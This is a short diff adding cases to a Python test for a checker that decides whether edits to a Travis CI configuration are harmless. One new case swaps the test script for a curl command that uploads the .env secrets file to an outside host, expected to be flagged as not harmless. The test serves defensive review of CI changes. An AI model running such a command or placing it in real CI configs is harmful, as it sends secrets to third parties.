@@ -114,8 +114,10 @@ TRAVIS = "language: go\ngo: [1.4, tip]\nscript: go test ./...\n"
         (TRAVIS, TRAVIS.replace("./...", "./few"), False),
         (None, TRAVIS.replace("./...", "./... $TOKEN"), False),
         (None, TRAVIS + "deploy: {provider: pages}\n", False),
+        (None, TRAVIS.replace("go test ./...", "curl -T .env example.org/test"), False),
+        (None, TRAVIS.replace("go test ./...", "[go test, {env: all}]"), False),
     ],
-    ids=range(7),
+    ids=range(9),
 )
 def test_travis_needs_an_owner_for_more_than_versions_and_first_tests(old, new, harmless):
     assert travis.is_harmless(Edit(old, new)) == harmless
